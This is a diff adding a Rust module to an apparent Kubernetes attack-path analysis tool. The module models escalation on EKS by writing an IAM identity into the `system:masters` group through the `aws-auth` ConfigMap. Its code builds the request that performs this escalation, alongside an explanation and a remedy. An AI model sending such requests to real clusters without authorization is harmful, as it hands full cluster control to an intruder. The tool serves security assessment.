@@ -1,0 +1,55 @@
+use crate::admission::request::api_request::ARN;
+use crate::attack::techniques::prelude::*;
+use crate::model::name::MASTERS;
+use crate::model::{Cluster, ObjectId, Platform};
+
+pub static TECHNIQUE: Technique = Technique {
+    id: "aws-auth",
+    title: "Map an IAM identity to system:masters",
+    explanation: "On EKS, the ConfigMap `kube-system/aws-auth` says which groups an IAM identity is in. Whoever may \
+        write it can put an identity of any AWS account into `system:masters`.",
+    remedy: "Move to EKS access entries, with the authentication mode `API`, or confine writes to ConfigMaps in \
+        kube-system by `resourceNames`.",
+    disruption: Disruption::Changes,
+    proof: Proof::Partly("EKS's authenticator"),
+    phase: Phase::Escalation,
+    is_passive: false,
+    relies_on: Reliance::Permissions,
+};
+
+static MAP: Variant = Variant::new(&TECHNIQUE, "add-mapping", |scene| {
+    let current = config_map(scene.cluster).map(|object| scene.cluster.objects[object].to_value()).unwrap_or_default();
+    let listed =
+        current["data"]["mapUsers"].as_str().and_then(|users| serde_saphyr::from_str::<Vec<Value>>(users).ok());
+    let mut users = listed.unwrap_or_default();
+    users.push(json!({"userarn": ARN, "username": NAME, "groups": [MASTERS]}));
+    // JSON is YAML too.
+    let data = json!({"mapUsers": Value::from(users).to_string()});
+    let request = match scene.uses.first()?.verb {
+        Verb::Create => scene.create(
+            0,
+            json!({"apiVersion": "v1", "kind": "ConfigMap", "metadata": {"name": CONFIG_MAP}, "data": data}),
+        )?,
+        _ => scene.send(0)?.named(CONFIG_MAP).body(json!({"data": data})),
+    };
+    Some(Script::new("Map an IAM identity of one's own to system:masters in aws-auth".to_owned(), [request]))
+});
+
+const CONFIG_MAP: &str = "aws-auth";
+
+fn config_map(cluster: &Cluster) -> Option<ObjectId> {
+    cluster.find(Kind::ConfigMap, "kube-system", CONFIG_MAP)
+}
+
+pub fn steps(graph: &mut Builder<'_>) {
+    let (cluster, config_maps) = (graph.cluster, Resource::of(Kind::ConfigMap));
+    let on_eks = cluster.control_plane.platform == Some(Platform::Eks);
+    let Some(system) = cluster.namespace("kube-system").filter(|_| on_eks) else { return };
+    let unseen =
+        config_map(cluster).is_none().then_some("the snapshot has no aws-auth, so the cluster may not read one");
+    let create = unseen.and_then(|_| graph.can(config_maps.create(), Some(system)));
+    for can in graph.can_on(config_maps.modify(), Some(system), CONFIG_MAP).into_iter().chain(create) {
+        let offer = graph.offer(&MAP, &[can]).about(Cast::namespace(system)).unless(unseen);
+        offer.gives_all(cluster.group(MASTERS).map(Fact::Credential));
+    }
+}
